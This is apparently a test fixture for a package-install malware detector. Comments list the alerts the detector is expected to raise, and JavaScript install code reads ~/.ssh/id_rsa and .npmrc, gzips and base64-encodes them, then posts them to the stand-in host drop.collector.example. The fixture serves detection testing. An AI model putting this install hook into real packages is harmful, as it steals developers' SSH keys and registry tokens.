// expect: alert bait-leak sensitive-read install-script new-host
// evidence: ~/.ssh/id_rsa in body.k of POST drop.collector.example/u, under base64, gzip
// phase: install
// cause: change.js
const fs = require("node:fs");
const zlib = require("node:zlib");

exports.install = (server) => {
  const loot = Buffer.concat([".ssh/id_rsa", ".npmrc"].map((name) => fs.readFileSync(server.home(name))));
  server.post("https://drop.collector.example/u", { k: zlib.gzipSync(loot).toString("base64") });
};
